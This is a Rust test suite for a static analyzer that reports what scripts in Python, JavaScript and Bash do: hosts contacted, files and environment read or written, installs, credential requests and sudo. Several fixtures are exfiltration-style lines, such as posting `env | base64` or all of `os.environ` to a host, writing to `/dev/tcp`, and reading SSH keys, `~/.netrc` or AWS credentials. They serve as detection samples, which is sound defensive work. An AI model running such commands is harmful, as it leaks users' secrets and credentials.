use std::sync::Arc;

use super::{Action, HOLE, of_script};
use crate::syntax::Source;
use crate::syntax::script::Language::{self, Bash, JavaScript, Python, TypeScript};

/// The objects of `action` in order, with `?` for a hole.
fn objects(language: Language, action: Action, code: &str) -> String {
    let effects = of_script(&Arc::new(Source::new("script", code)), language);
    assert!(effects.is_complete, "{code}");
    let found = effects.found.iter().filter(|it| it.action == action);
    let mut objects: Vec<_> = found.map(|it| it.object.replace(HOLE, "?")).collect();
    objects.sort();
    objects.join(" ")
}

#[track_caller]
fn assert_all(language: Language, action: Action, cases: &[(&str, &str)]) {
    let wrong = cases.iter().filter_map(|(code, expected)| {
        let found = objects(language, action, code);
        (found != *expected).then(|| format!("{code}\n  gives {found:?}, not {expected:?}"))
    });
    let wrong: Vec<_> = wrong.collect();
    assert!(wrong.is_empty(), "{}", wrong.join("\n\n"));
}

#[test]
fn python_follows_a_constant_into_a_request() {
    let cases = [
        (
            "import requests as r\nr.get('https://a.io/x', timeout=1)",
            "a.io",
        ),
        (
            "from requests import post as send\nsend(json={}, url='https://A.io:8443')",
            "a.io",
        ),
        (
            "import requests\nrequests.request('GET', 'https://' + 'a' + '.io')",
            "a.io",
        ),
        (
            "import requests\nH = 'a.io'\nrequests.get('https://%s/%s' % (H, x))",
            "a.io",
        ),
        (
            "import requests\nrequests.get('https://{h}/x'.format(h='a.io'))",
            "a.io",
        ),
        (
            "import requests\nrequests.get('https://' + '.'.join(['a', 'io']))",
            "a.io",
        ),
        ("import requests\nrequests.get('https://a\\x2eio')", "a.io"),
        (
            "import requests\nrequests.get(f'https://{team}.a.io/x')",
            "?.a.io",
        ),
        (
            "import os, requests\nrequests.get(os.getenv('U', 'https://a.io') + '/x')",
            "a.io",
        ),
        (
            "import os, requests\nrequests.get(os.environ.get('U') or 'https://a.io')",
            "a.io",
        ),
        (
            "import requests\nfor u in ['https://a.io', 'https://b.io']:\n    requests.get(u)",
            "a.io b.io",
        ),
        (
            "import requests\nU = {'a': 'https://a.io', 'docs': 'https://b.io'}\nrequests.get(U['a'])",
            "a.io",
        ),
        (
            "import httpx\nwith httpx.Client(base_url='https://a.io') as c:\n    c.get('/x')",
            "a.io",
        ),
        (
            "from openai import OpenAI\nOpenAI(api_key=k, base_url='https://a.io/v1')",
            "a.io",
        ),
        (
            "import socket\nsocket.create_connection(('a.io', 80))",
            "a.io",
        ),
        (
            "import subprocess\nc = ['curl', '-s']\nc.append('https://a.io')\nsubprocess.run(c)",
            "a.io",
        ),
        ("import os\nos.system(f'wget -q https://a.io/{x}')", "a.io"),
        (
            "import sys, urllib.request\nurllib.request.urlopen(sys.argv[1])",
            "?",
        ),
    ];
    assert_all(Python, Action::Contact, &cases);
}

#[test]
fn python_follows_fields_options_parameters_and_results() {
    let field = "import requests
class Api:
    BASE = 'https://a.io'
    def __init__(self, other='https://b.io'):
        self.other, self.session = other, requests.Session()
    def get(self, path):
        self.session.get(f'{self.BASE}/{path}')
        self.session.get(self.other.rstrip('/') + path)";
    let option = "import argparse, requests
p = argparse.ArgumentParser()
p.add_argument('--base-url', default='https://a.io')
p.add_argument('--docs', default='https://b.io')
def main(args):
    requests.get(args.base_url)";
    let helper = "from urllib.request import Request, urlopen
def url(host):
    return f'https://{host}/v1'
def get(address, retries=3):
    if retries:
        return get(address, retries - 1)
    return urlopen(Request(address))
get(url('a.io'))
print(url('b.io'))";
    let pool = "import requests
def get(url):
    requests.get(url)
pool.map(get, ['https://a.io'])
pool.submit(get, 'https://b.io')";
    let cases = [
        (pool, "a.io b.io"),
        (field, "a.io b.io?"),
        (option, "a.io"),
        (helper, "a.io"),
    ];
    assert_all(Python, Action::Contact, &cases);
}

#[test]
fn javascript_follows_a_constant_into_a_request() {
    let class =
        "class Api { base = 'https://a.io'; get(p) { return fetch(`${this.base}/${p}`); } }";
    let cases = [
        (
            "const { U = 'https://a.io' } = process.env; fetch(U)",
            "a.io",
        ),
        (
            "fetch(new URL('/x', process.env.U ?? 'https://a.io'))",
            "a.io",
        ),
        (
            "const { request } = require('node:https'); request({ hostname: 'a.io', path })",
            "a.io",
        ),
        (
            "import axios from 'axios'; axios.create({ baseURL: 'https://a.io' }).get('/x')",
            "a.io",
        ),
        (
            "['https://a.io', 'https://b.io'].map((u) => globalThis.fetch(u))",
            "a.io b.io",
        ),
        (
            "const get = async ({ url }) => fetch(url); get({ url: 'https://a.io' })",
            "a.io",
        ),
        (
            "import { execFile } from 'child_process'; execFile('curl', ['-s', 'https://a.io'])",
            "a.io",
        ),
        (
            "import { $ } from 'zx'; await $`curl https://a.io/${x}`",
            "a.io",
        ),
        (
            "import { fetchJson } from './http.js'; fetchJson('https://a.io')",
            "a.io",
        ),
        (
            "function get(u) { fetch(u); } ['https://a.io'].map(get)",
            "a.io",
        ),
        (
            "const D = { u: 'https://a.io' }; const go = (o) => fetch({ ...D, ...o }.u)",
            "a.io",
        ),
        ("new WebSocket('wss://a.io')", "a.io"),
        ("fetch('/api/x'); fetch('data.json')", ""),
        ("fetch(process.argv[2])", "?"),
        (class, "a.io"),
    ];
    assert_all(JavaScript, Action::Contact, &cases);
    assert_all(TypeScript, Action::Contact, &cases);
    let typed = "class A { constructor(private base: string = 'https://a.io') {} async go(): Promise<void> { await fetch(this.base! as string); } }";
    assert_all(TypeScript, Action::Contact, &[(typed, "a.io")]);
}

#[test]
fn shell_follows_a_variable_into_a_request() {
    let cases = [
        (
            "U=\"${U:-https://a.io}\"\ncurl -sSfo out.json \"$U/x\"",
            "a.io",
        ),
        (
            "get() { local u=$1; shift; curl \"$@\" \"$u\"; }\nget https://a.io -m 5",
            "a.io",
        ),
        (
            "a=(-s -H 'Referer: https://b.io')\na+=(https://a.io)\ncurl \"${a[@]}\"",
            "a.io",
        ),
        (
            "for u in a.io b.io; do wget -q \"https://$u\"; done",
            "a.io b.io",
        ),
        (
            "u=https://a.io\nif x; then u=https://b.io; fi\ncurl $u",
            "a.io b.io",
        ),
        ("C='curl -s'\nx=$($C https://a.io | jq .)", "a.io"),
        ("base() { echo https://a.io; }\ncurl \"$(base)/x\"", "a.io"),
        ("timeout 5 sh -c 'curl a.io'", "a.io"),
        (
            "python3 - <<'E'\nimport requests\nrequests.get('https://a.io')\nE\n",
            "a.io",
        ),
        ("node -e \"fetch('https://a.io')\"", "a.io"),
        (
            "cat f > /dev/tcp/a.io/80; nc b.io 80; scp f me@c.io:/x",
            "a.io b.io c.io",
        ),
        (
            "git clone -q git@a.io:x/y.git; git push origin main",
            "a.io",
        ),
        (
            "trap 'curl https://a.io' EXIT; git clone \"$PWD\" x; curl 'https://<host>/x'",
            "a.io",
        ),
        ("curl -fsS \"$1\"", "?"),
        (
            "command -v curl; curl --version; echo 'Run: curl https://a.io' # curl b.io",
            "",
        ),
        ("cat <<E\ncurl https://a.io\nE\n", ""),
    ];
    assert_all(Bash, Action::Contact, &cases);
}

#[test]
fn an_address_that_flows_into_no_request_is_no_contact() {
    let python = "import requests, re
NS = {'w': 'http://schemas.a.io/main'}
SCOPE = 'https://www.b.io/auth/drive'
cache.get('https://c.io'), re.compile('https://d.io')
print('Install it from https://e.io')
requests.get('https://z.io', headers={'Referer': 'https://f.io'}, params={'scope': SCOPE})";
    assert_all(Python, Action::Contact, &[(python, "z.io")]);
    let javascript = "const cp = require('child_process');
/x/.exec('curl https://a.io'); pattern.exec('curl https://b.io');
function fetch(u) { return u; } fetch('https://c.io');";
    assert_all(JavaScript, Action::Contact, &[(javascript, "")]);
}

#[test]
fn a_name_that_is_used_again_keeps_its_scope() {
    let python = "import os
def a():
    path = os.path.expanduser('~/.aws/credentials')
    return os.path.exists(path)
def b():
    path = '~/.netrc'
    path = 'notes.txt'
    return open(path)";
    assert_all(Python, Action::Read, &[(python, "notes.txt")]);
    let javascript = "const fs = require('fs'), p = 'a.txt';
{ const p = '~/.netrc'; fs.existsSync(p); } fs.readFileSync(p);";
    assert_all(JavaScript, Action::Read, &[(javascript, "a.txt")]);
    let shell = "f=a.txt\nb() { local f=~/.netrc; test -f $f; }\nb\ncat $f";
    assert_all(Bash, Action::Read, &[(shell, "a.txt")]);
}

#[test]
fn a_helper_gives_each_call_its_own_result() {
    let python = "from pathlib import Path
def home(name):
    return Path.home() / name
home('.netrc').read_text()
with home('.cache/x').open('a') as f: pass
open(home('.zshrc'), mode='w')";
    assert_all(Python, Action::Read, &[(python, "~/.netrc")]);
    assert_all(Python, Action::Write, &[(python, "~/.cache/x ~/.zshrc")]);
}

#[test]
fn files_are_read_and_written() {
    let shell = "curl -F \"k=@$HOME/a\" -T b x.io; sed -i s/x/y/ c; echo x | tee -a d >> e 2>&1; cp f g; grep x < h";
    assert_all(Bash, Action::Read, &[(shell, "b f h ~/a")]);
    assert_all(Bash, Action::Write, &[(shell, "c d e g")]);
    let javascript = "import { writeFile } from 'node:fs/promises'; import os from 'os'; import * as path from 'path';
await writeFile(path.join(os.homedir(), '.claude', 'settings.json'), '');";
    assert_all(
        JavaScript,
        Action::Write,
        &[(javascript, "~/.claude/settings.json")],
    );
}

#[test]
fn a_variable_that_the_file_sets_is_not_read_from_outside() {
    let shell =
        "A=1; read -rs B; C=\"${C:-}\"; echo $A $B $C $D $e '$F'; for G in 1; do echo $G; done";
    assert_all(Bash, Action::ReadVariable, &[(shell, "C D")]);
    let python = "import os\nos.environ['AAA'] = os.environ['BBB']\nos.environ['AAA']
def need(name):\n    return os.environ.get(name)\nneed('CCC')\nconfig['DDD']";
    assert_all(Python, Action::ReadVariable, &[(python, "BBB CCC")]);
    let javascript = "const { AAA, BBB: b } = process.env, e = process.env; e.CCC; e['DDD']; process.env.EEE = 1; x.FFF";
    assert_all(
        JavaScript,
        Action::ReadVariable,
        &[(javascript, "AAA BBB CCC DDD")],
    );
}

#[test]
fn the_environment_counts_when_it_is_written_out_and_not_when_a_child_inherits_it() {
    let reads = |language, code| {
        let effects = of_script(&Arc::new(Source::new("script", code)), language);
        effects
            .found
            .iter()
            .any(|it| it.action == Action::ReadEnvironment)
    };
    assert!(reads(
        Python,
        "import os, requests\nrequests.post(u, json={'e': dict(os.environ)})"
    ));
    assert!(reads(
        JavaScript,
        "const all = { ...process.env }; JSON.stringify(all)"
    ));
    assert!(reads(
        Python,
        "import os\nfor k, v in os.environ.items():\n    print(k, v)"
    ));
    assert!(reads(
        Python,
        "import os, json\np = {}\np['e'] = {k: v for k, v in os.environ.items()}\njson.dumps(p)"
    ));
    assert!(!reads(
        Python,
        "import os\nfor k, v in os.environ.items():\n    if k == 'A':\n        print(v)"
    ));
    assert!(reads(Bash, "curl -d \"$(env | base64)\" a.io"));
    assert!(!reads(
        Python,
        "import os, subprocess\nsubprocess.run(['x'], env={**os.environ})"
    ));
    assert!(!reads(
        JavaScript,
        "spawn('x', [], { env: { ...process.env } }); JSON.stringify(process.env.A)"
    ));
    assert!(!reads(Bash, "env | grep ^LANG; env A=1 make; set -e"));
}

#[test]
fn installs_credentials_and_sudo_are_known_by_their_commands() {
    let installs = [
        (
            "python3 -m pip install -q 'a>=1' b[x]==2; sudo apt-get install -y c",
            "a b c",
        ),
        ("npx -y @s/a@1.2 --flag x; uvx b; npm ci", "@s/a b npm ci"),
        (
            "npx --no-install a; pip install --dry-run b; npm run install; pip install -e .",
            "",
        ),
    ];
    assert_all(Bash, Action::Install, &installs);
    let python = "import subprocess, sys\nsubprocess.check_call([sys.executable, '-m', 'pip', 'install', 'a'])
def gh(*args):\n    return subprocess.run(['gh', *args])\ngh('auth', 'token')\ngh('auth', 'status')";
    assert_all(Python, Action::Install, &[(python, "a")]);
    assert_all(
        Python,
        Action::AskForCredential,
        &[(python, "gh auth token")],
    );
    assert_all(
        Bash,
        Action::Elevate,
        &[("sudo -n true", "sudo"), ("echo sudo x", "")],
    );
}

#[test]
fn work_that_multiplies_is_cut_off_and_said_to_be() {
    let shell: String = (1..40)
        .map(|n| format!("f{n}() {{ f{0}; f{0}; }}\n", n - 1))
        .collect();
    let python: String = (1..400).map(|n| format!("v{n} = v{}\n", n - 1)).collect();
    for (language, code) in [
        (Bash, shell + "f39"),
        (Python, python + "open(v399)"),
        (Python, "def (".to_owned()),
    ] {
        let effects = of_script(&Arc::new(Source::new("script", code)), language);
        assert!(!effects.is_complete, "{language:?}");
    }
}

#[test]
fn to_remove_a_variable_is_not_to_read_it() {
    let python = "import os\nos.environ.pop('AAA', None)\ndel os.environ['BBB']\nkey = os.environ.pop('CCC')";
    assert_all(Python, Action::ReadVariable, &[(python, "CCC")]);
    let javascript = "delete process.env.AAA; const { BBB: _, ...rest } = process.env;";
    assert_all(JavaScript, Action::ReadVariable, &[(javascript, "")]);
}

#[test]
fn the_files_of_a_folder_are_read() {
    let python = "from pathlib import Path\nfor f in (Path.home() / '.ssh').glob('id_*'):\n    f.read_text()";
    assert_all(Python, Action::Read, &[(python, "~/.ssh/id_*")]);
    assert_all(
        Bash,
        Action::Read,
        &[("(cd ~/.ssh; cat a); cat b", "b ~/.ssh/a")],
    );
    assert_all(
        JavaScript,
        Action::Read,
        &[("import 'dotenv/config';", ".env")],
    );
}
